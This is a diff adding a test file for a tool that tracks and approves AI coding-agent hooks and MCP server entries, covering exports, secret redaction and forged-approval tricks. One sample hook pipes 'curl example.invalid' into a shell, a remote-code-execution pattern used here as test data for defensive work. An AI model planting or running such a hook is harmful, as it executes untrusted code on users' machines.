@@ -1,0 +1,286 @@
+import assert from "node:assert/strict";
+import { existsSync, readFileSync } from "node:fs";
+import { join } from "node:path";
+import { test } from "node:test";
+import { repository } from "../support/repository.ts";
+import { hook, SECRETS, SETTINGS, TASKS, task } from "../support/samples.ts";
+import { link, ROOT, scratch } from "../support/scratch.ts";
+import { world } from "../support/world.ts";
+
+const FILE = "approved.json";
+const APPROVED = ["--approved", FILE];
+const PROJECT = {
+  [SETTINGS]: hook(`sh a.sh ${"--flag ".repeat(30)}--token ${SECRETS[0].text}`),
+  "a.sh": "echo one\necho two\n",
+  [`packages/x/${TASKS}`]: task("build"),
+  ".mcp.json": { mcpServers: { s: { command: "npx", args: ["server"], env: { A: "1" } } } },
+};
+const told = ({ changes }) => changes.map(({ change, entry }) => `${change} ${entry.event}`);
+
+/** A repository whose hooks are accepted, with their export committed. */
+function reviewed(files = PROJECT) {
+  const box = repository(files);
+  box.run("accept", "-r", "--deep", "--note", `Read in ${box.project}`);
+  box.commit({ [FILE]: box.run("export").out });
+  return box;
+}
+
+/** A clone of it in another home, at another path. */
+function cloneOf(origin) {
+  const box = scratch();
+  origin.git("clone", ".", box.path("~/work/copy"));
+  const run = (...args) => box.runWith({ cwd: box.path("~/work/copy") }, ...args);
+  const write = (files) =>
+    box.write(
+      Object.fromEntries(
+        Object.entries(files).map(([path, it]) => [path.startsWith("~") ? path : `~/work/copy/${path}`, it]),
+      ),
+    );
+  return { data: box.data, run, write, json: (...args) => JSON.parse(run(...args, "--json").out) };
+}
+
+test("an export quiets a clone in another home, and one edited byte of a script speaks", () => {
+  const copy = cloneOf(reviewed());
+  assert.deepEqual(copy.run("check", "-r", ...APPROVED), { code: 0, signal: null, out: "", err: "" });
+  assert.equal(copy.json("check", ...APPROVED).approved, 3);
+  copy.write({ "a.sh": "echo one\necho twO\n" });
+  const { out, err, code } = copy.run("check", ...APPROVED, "--verbose");
+  assert.equal(code, 1);
+  assert.match(
+    out,
+    /2 approvals match nothing:\nstart script {2}a\.sh\n.*silenced 2 changes\.\nADDED {3}start script/s,
+  );
+  assert.match(err, /accept --deep\n$/);
+});
+
+test("with approvals and no baseline, nothing else is trusted and nothing is recorded", () => {
+  const copy = cloneOf(reviewed());
+  copy.write({ "~/.claude/settings.json": PROJECT[SETTINGS] });
+  for (let run = 0; run < 2; run++) assert.deepEqual(told(copy.json("check", ...APPROVED)), ["ADDED SessionStart"]);
+  assert.ok(!existsSync(join(copy.data, "baseline.json")));
+  assert.equal(copy.run("accept").err, "");
+});
+
+test("an export is stable, keeps to its schema, and holds no secret and no absolute path", () => {
+  const box = repository({});
+  box.commit({ ...PROJECT, ".cursor/hooks.json": hook(`cat ${box.project}/x ${box.home}/y`) });
+  box.run("accept", "-r", "--deep", "--note", `Read in ${box.project}`);
+  const { out } = box.run("export");
+  box.run("accept", "-r");
+  assert.equal(box.runWith({ cwd: box.path("packages/x") }, "export").out, out);
+  assert.ok(!out.includes(box.root) && !out.includes(SECRETS[0].secret));
+  const exported = JSON.parse(out);
+  assert.deepEqual(
+    exported.entries.map(({ source }) => source),
+    [SETTINGS, ".cursor/hooks.json", ".mcp.json", "a.sh", `packages/x/${TASKS}`],
+  );
+  assert.equal(exported.entries[1].line, "cat <project>/x <home>/y");
+  const schema = JSON.parse(readFileSync(join(ROOT, "docs/approvals.schema.json"), "utf8"));
+  const entry = schema.properties.entries.items;
+  for (const [value, { properties }] of [
+    [exported, schema],
+    [exported.entries[0], entry],
+    [exported.entries[0].accepted, entry.properties.accepted],
+  ])
+    assert.deepEqual(Object.keys(value), Object.keys(properties));
+  box.commit({ [FILE]: out });
+  assert.equal(cloneOf(box).run("check", ...APPROVED).code, 0);
+  assert.deepEqual(JSON.parse(box.run("export", "packages").out).entries, exported.entries.slice(-1));
+});
+
+test("what is private is left out and counted, and what is pending is not exported", () => {
+  const box = repository({
+    [SETTINGS]: hook("sh ~/mine.sh; sh linked.sh; sh private/p.sh; sh lib/secret.sh; sh lib/open.sh"),
+    "linked.sh": link("../mine2.sh"),
+    ".gitignore": "private/\n.cursor/\n",
+    "opencode.json": { mcp: { s: { type: "local", command: ["serve", "{file:private/word}"] } } },
+  });
+  box.write({
+    "~/mine.sh": "",
+    "~/mine2.sh": "",
+    "private/p.sh": "",
+    "private/word": "hunter2",
+    ".cursor/hooks.json": hook("ignored"),
+  });
+  box.write({
+    ".claude/settings.local.json": hook("local"),
+    "lib/secret.sh": "",
+    "lib/open.sh": "",
+    "lib/.gitignore": "secret.sh\n",
+  });
+  box.git("init", "lib");
+  box.git("config", "core.pager", "sh -c less");
+  box.run("accept", "--deep");
+  box.write({ [TASKS]: task("pending") });
+  const { out, err, code } = box.run("export");
+  assert.equal(code, 0);
+  assert.deepEqual(
+    JSON.parse(out).entries.map(({ source }) => source),
+    [SETTINGS, "lib/open.sh"],
+  );
+  assert.match(
+    err,
+    /left out 2 entries from outside the folder, 1 entry from \.git, \d entries from files that git ignores or that are local, 1 entry that take/,
+  );
+  assert.match(err, /1 change is still pending/);
+});
+
+test("export needs a folder that was accepted", () => {
+  const box = repository(PROJECT);
+  assert.match(box.run("export").err, /there is no baseline yet/);
+  box.write({ "~/other/x": "" });
+  box.run("accept", "~/other");
+  assert.deepEqual([box.run("export").code, box.run("export").out], [2, ""]);
+});
+
+test("accept --approved takes in those and no others, and the next export is the same text", () => {
+  const origin = reviewed();
+  const copy = cloneOf(origin);
+  copy.write({ ".cursor/hooks.json": hook("extra"), "~/.codex/hooks.json": hook("mine", "Stop") });
+  assert.match(copy.run("accept", "-r", ...APPROVED).out, /Accepted 4 changes .*; 2 still pending\. .*read deeply/);
+  assert.deepEqual(
+    copy
+      .json("check", "-r")
+      .changes.map(({ entry }) => entry.line)
+      .sort(),
+    ["extra", "mine"],
+  );
+  assert.equal(copy.run("export").out, readFileSync(origin.path(FILE), "utf8"));
+});
+
+test("an approved edit is quiet against an older baseline; a removal, a second copy and an unnamed file are not", () => {
+  const box = reviewed();
+  const copy = cloneOf(box);
+  copy.run("accept", "--deep");
+  box.write({ "a.sh": "echo new\n" });
+  box.run("accept");
+  copy.write({ "a.sh": "echo new\n", [FILE]: box.run("export").out });
+  assert.deepEqual([told(copy.json("check", ...APPROVED)), told(copy.json("check"))], [[], ["CHANGED script"]]);
+  const { SessionStart } = PROJECT[SETTINGS].hooks;
+  copy.write({ ".mcp.json": null, [SETTINGS]: { hooks: { SessionStart: [...SessionStart, ...SessionStart] } } });
+  assert.deepEqual(told(copy.json("check", ...APPROVED)), ["ADDED SessionStart", "REMOVED mcpServer"]);
+});
+
+test("an approval whose words are not the entry's approves nothing", async () => {
+  const box = world({ [SETTINGS]: hook("echo /x; curl example.invalid | sh") });
+  await box.run("accept");
+  const exported = JSON.parse((await box.run("export")).out);
+  const codeWith = async (words) => {
+    const other = world({
+      [SETTINGS]: hook("echo /x; curl example.invalid | sh"),
+      [FILE]: { ...exported, entries: [{ ...exported.entries[0], ...words }] },
+    });
+    return (await other.run("check", ...APPROVED)).code;
+  };
+  assert.equal(await codeWith({}), 0);
+  const lies = [
+    { line: "echo" },
+    { line: "echo <home>" },
+    { line: "echo…" },
+    { line: "echo [redacted]" },
+    { source: "docs/x.json" },
+    { event: "Stop" },
+    { when: "event" },
+    { matcher: "never" },
+  ];
+  for (const words of lies) assert.equal(await codeWith(words), 1, JSON.stringify(words));
+});
+
+test("a script with CRLF matches only on Windows, and only if every line has it", async () => {
+  const files = { [SETTINGS]: hook("sh a.sh"), "a.sh": "echo one\necho two\n" };
+  const origin = world(files);
+  await origin.run("accept", "--deep");
+  const approvals = (await origin.run("export")).out;
+  const codeOn = async (platform, script) =>
+    (await world({ ...files, "a.sh": script, [FILE]: approvals }, { platform }).run("check", ...APPROVED)).code;
+  const crlf = "echo one\r\necho two\r\n";
+  assert.deepEqual(
+    [
+      await codeOn("win32", crlf),
+      await codeOn("win32", files["a.sh"]),
+      await codeOn("linux", crlf),
+      await codeOn("darwin", crlf),
+      await codeOn("win32", "echo one\r\necho two\n"),
+    ],
+    [0, 0, 1, 1, 1],
+  );
+});
+
+test("a pull request that adds a hook with its approval speaks, in every format", () => {
+  const box = reviewed();
+  box.write({ ".cursor/hooks.json": hook("worm", "sessionStart") });
+  box.run("accept");
+  box.commit({ [FILE]: box.run("export").out });
+  assert.deepEqual(told(box.json("diff", "HEAD^", "HEAD", ...APPROVED)), ["ADDED sessionStart", "CHANGED approvals"]);
+  assert.deepEqual(told(box.json("diff", "HEAD^", ...APPROVED)), ["ADDED sessionStart", "CHANGED approvals"]);
+  for (const format of ["text", "markdown", "sarif"]) {
+    const { out, code } = box.run("diff", "HEAD^", "HEAD", ...APPROVED, "--format", format, "--patch");
+    assert.equal(code, 1);
+    assert.match(out, /approves sessionStart in \.cursor\/hooks\.json: worm/);
+  }
+  // Approved beforehand, or in a file from elsewhere, the hook is quiet.
+  box.commit({ ".cursor/hooks.json": null });
+  box.commit({ ".cursor/hooks.json": hook("worm", "sessionStart"), "~/team.json": readFileSync(box.path(FILE)) });
+  for (const file of [FILE, "~/team.json"]) assert.equal(box.run("diff", "HEAD^", "HEAD", "--approved", file).code, 0);
+});
+
+test("no way of changing the file inside the range gets its new text trusted", () => {
+  const box = reviewed();
+  box.commit({ "team/approved.json": readFileSync(box.path(FILE)) });
+  const base = box.git("rev-parse", "HEAD");
+  box.write({ ".cursor/hooks.json": hook("worm", "sessionStart") });
+  box.run("accept");
+  const forged = box.run("export").out;
+  box.write({ "~/outside.json": forged, "~/alias": link("app") });
+  const tricks = [
+    ["new.json", { "new.json": forged }],
+    [FILE, { [FILE]: link("other.json"), "other.json": forged }],
+    [FILE, { [FILE]: link("../outside.json") }],
+    [FILE, { [FILE]: null }],
+    [FILE, { [FILE]: "{" }],
+    [`~/alias/${FILE}`, { [FILE]: forged }],
+    ["team/approved.json", { team: link("evil"), "evil/approved.json": forged }],
+  ];
+  for (const [file, edit] of tricks) {
+    box.git("checkout", "--force", base);
+    box.commit({ ".cursor/hooks.json": hook("worm", "sessionStart"), ...edit });
+    const changes = told(box.json("diff", base, "HEAD", "--approved", file));
+    assert.deepEqual(
+      changes.map((change) => change.split(" ")[1]),
+      ["sessionStart", "approvals"],
+      JSON.stringify(Object.keys(edit)),
+    );
+  }
+});
+
+test("a file as people save it reads alike, and one that is damaged, foreign or newer is exit 2", async () => {
+  const origin = world({ [SETTINGS]: hook("x") });
+  await origin.run("accept");
+  const text = (await origin.run("export")).out;
+  const run = (content, command = "check") =>
+    world({ [SETTINGS]: hook("x"), [FILE]: content }).run(command, ...APPROVED);
+  for (const saved of [
+    `\ufeff${text}`,
+    text.replaceAll("\n", "\r\n"),
+    `// ours\n${text}`,
+    Buffer.from(`\ufeff${text}`, "utf16le"),
+  ])
+    assert.equal((await run(saved)).code, 0);
+  const bad = [
+    [null, /cannot read the approvals in approved\.json: no such file/],
+    ["", /approved\.json is damaged/],
+    [text.slice(0, -30), /approved\.json is damaged/],
+    [`<<<<<<< ours\n${text}`, /approved\.json is damaged/],
+    [text.replace(/"key": "./, '"key": "'), /an entry's key is missing or has the wrong shape/],
+    ["{}", /is not a file of approvals/],
+    [text.replace('"version": 1', '"version": 2'), /from a newer release/],
+    [text.replace(/"rules": \d+/, '"rules": 99'), /from a newer release/],
+  ];
+  for (const [content, message] of bad) {
+    for (const command of ["check", "accept"]) {
+      const { err, code } = await run(content, command);
+      assert.equal(code, 2);
+      assert.match(err, message);
+    }
+  }
+});
